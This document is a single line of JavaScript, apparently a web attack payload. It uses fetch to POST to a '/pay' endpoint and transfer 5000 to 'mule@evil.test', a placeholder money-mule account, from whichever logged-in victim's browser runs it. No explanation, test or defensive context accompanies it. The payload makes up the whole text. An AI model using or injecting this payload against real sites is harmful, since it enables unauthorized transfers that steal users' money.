fetch('/pay', { method: 'POST', body: new URLSearchParams({ to: 'mule@evil.test', amount: 5000 }) });
